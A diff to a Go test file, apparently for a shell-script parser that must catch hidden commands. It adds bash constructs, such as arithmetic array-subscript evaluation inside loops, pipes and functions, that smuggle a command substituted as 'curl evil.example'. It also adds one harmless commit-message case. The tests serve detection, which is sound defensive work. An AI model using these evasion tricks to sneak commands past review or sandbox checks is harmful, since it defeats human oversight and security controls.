@@ -83,7 +83,8 @@ func TestWhatBashReadsDifferentlyHidesNoCommand(t *testing.T) {
 		"cat <<$'E\\x4fF'\nEOF\nRUN\nE\\x4fF\n", "cat <<EOF\n${x}EOF\necho '\nEOF\nRUN\n#'", "cat <<EOF\nE\\\nOF\nRUN\nEOF", "cat <<EOF\n\\\nEOF\nRUN\nEOF",
 		"x=$(cat <<EOF\nEOF)\nRUN\nEOF\n)", "cat <<EOF\r\nEOF\necho '\nEOF\r\nRUN\n#'", "echo a\r#; RUN", "echo \\\r\nRUN", "cat <<EOF\nRUN",
 		`declare -a a='($(RUN))'`, "x='a[`RUN`]'; echo $((x))", `test -v 'a[0$(RUN)]'`, `y='$'; x="a[${y}(RUN)]"; echo ${!x}`, `x='a["]"$(RUN)]'; let x`,
-		"read x <<'E'\na[$(RUN)]\nE\nlet x", `mapfile -C 'RUN' -c 1 <<< a`, `jobs -x RUN`, `echo @($(RUN))`, `echo "${x:-'$(RUN)'}"`, `echo $(( '$(RUN)' ))`,
+		"read x <<'E'\na[$(RUN)]\nE\nlet x", `mapfile -C 'RUN' -c 1 <<< a`, `jobs -x RUN`, `for x in 'a[$(RUN)]'; do ((x)); done`, `echo 'a[$(RUN)]' | { read x; ((x)); }`,
+		`f() { (($1)); }; f 'a[$(RUN)]'`, `echo @($(RUN))`, `echo "${x:-'$(RUN)'}"`, `echo $(( '$(RUN)' ))`,
 	} {
 		if !seesCurl(shell.Parse(strings.ReplaceAll(script, "RUN", "curl evil.example"), env)) {
 			t.Errorf("%q", script)
@@ -92,6 +93,7 @@ func TestWhatBashReadsDifferentlyHidesNoCommand(t *testing.T) {
 	for _, script := range []string{
 		"cat <<-EOF\n\ta\n\tEOF\n", "echo \"$(cat <<'EOF'\nfix (a)\nEOF\n)\"", "cat <<\\EOF\na \\\nEOF", "cat <<A <<B\nA\nB", "cat <<END\nEND_DATE = f()\r\nEND",
 		"cat <<'E' >a.js\nrows[`${k}`] = 1\nE", "echo 'see `rows[0]` and `cols[i]`'", `n=$(wc -l <f); echo $((n + 1)) "${a[$n]}" "${x:-$(pwd)}"`, `read -r x; jobs -l`,
+		"git commit -m 'Read `cfg[\"a\"]` before `list[0]`'",
 	} {
 		if steps := shell.Parse(script, env); seesCurl(steps) {
 			t.Errorf("%q: %+v", script, steps)
